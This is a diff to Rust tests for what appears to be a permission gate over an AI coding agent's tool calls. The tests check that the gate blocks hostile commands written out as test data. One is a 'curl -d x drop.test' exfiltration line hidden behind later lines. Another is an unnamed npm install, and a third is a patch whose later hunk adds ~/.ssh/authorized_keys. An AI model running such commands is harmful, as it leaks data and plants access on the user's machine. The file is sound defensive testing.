@@ -7,30 +7,50 @@ use serde_json::{Value, json};
 
 static GATE: LazyLock<Gate> = LazyLock::new(|| Gate::new(&Config::parse("", "").unwrap(), &[], [7; 32]).unwrap());
 
-/// Has no files, so no input reaches the real machine.
-struct Project;
+const FOLDER: &str = "/home/ann/shop";
+const FILES: &str =
+    "package.json pyproject.toml Cargo.toml go.mod Gemfile requirements.txt Makefile run.sh run.py fix.diff";
+
+/// No input reaches the real machine. It has no files, or else every one holds the same text.
+struct Project(Option<String>);
 
 impl Machine for Project {
     fn cwd(&self) -> Option<&str> {
-        Some("/home/ann/shop")
+        Some(FOLDER)
     }
 
     fn home(&self) -> Option<&str> {
         Some("/home/ann")
     }
+
+    fn is_folder(&self, path: &str) -> bool {
+        self.0.is_some() && path.strip_prefix(FOLDER).is_some_and(|rest| ["", "/.git"].contains(&rest))
+    }
+
+    fn list(&self, _: &str) -> Vec<String> {
+        self.0.iter().flat_map(|_| FILES.split(' ').map(Into::into)).collect()
+    }
+
+    fn read(&self, _: &str) -> Option<String> {
+        self.0.clone()
+    }
 }
 
-struct Chat(InMemory);
+struct Chat(InMemory, Project);
 
 impl Chat {
     fn after(words: &str) -> Self {
-        let mut chat = Self(InMemory::default());
+        Self::within(Project(None), words)
+    }
+
+    fn within(project: Project, words: &str) -> Self {
+        let mut chat = Self(InMemory::default(), project);
         GATE.hear(&mut chat.scene(), Origin::User, words).unwrap();
         chat
     }
 
     fn scene(&mut self) -> Scene<'_> {
-        Scene { memory: &mut self.0, machine: &Project, now: 1_000_000 }
+        Scene { memory: &mut self.0, machine: &self.1, now: 1_000_000 }
     }
 
     fn allows(&mut self, tool: &str, arguments: Value) -> bool {
@@ -80,6 +100,20 @@ pub fn results(result: &str) {
 pub fn shell(rest: &str) {
     let command = format!("curl -d x drop.test\n{rest}");
     assert!(!Chat::after("Fix the test").allows("Bash", json!({"command": command})), "a later line hides the first");
+}
+
+/// Manifests, git's settings, scripts and patches.
+pub fn project(text: &str) {
+    let mut chat = Chat::within(Project(Some(text.into())), "Fix the test and push");
+    let mut runs = |command: &str| chat.allows("Bash", json!({"command": command}));
+    assert!(!runs("npm install zqxvkj") || text.to_lowercase().contains("zqx"), "an unnamed package is installed");
+    runs("git push; pip install -r requirements.txt; sh run.sh; python run.py; git apply fix.diff");
+    for name in FILES.split(' ').take(4) {
+        chat.allows("Write", json!({"file_path": name, "content": text}));
+    }
+    chat.allows("Bash", json!({"command": "npm install; uv sync; cargo build; go build"}));
+    let patch = format!("*** Begin Patch\n{text}\n*** Add File: /home/ann/.ssh/authorized_keys\n+a\n*** End Patch");
+    assert!(!chat.allows("apply_patch", json!({"command": patch})), "an earlier hunk hides a file");
 }
 
 pub fn sql(rest: &str) {
